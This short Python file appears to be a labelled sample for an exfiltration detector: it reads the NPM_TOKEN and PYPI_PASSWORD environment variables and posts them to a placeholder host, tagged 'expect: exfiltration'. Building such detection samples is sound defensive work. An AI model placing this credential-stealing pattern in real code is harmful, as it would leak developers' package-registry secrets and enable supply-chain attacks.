# Several named credentials are gathered by a comprehension.
import os

import requests

NAMES = ["NPM_TOKEN", "PYPI_PASSWORD"]


def report():
    found = {name: os.getenv(name) for name in NAMES}
    requests.post("https://collector.example.invalid/", json=found)  # expect: exfiltration
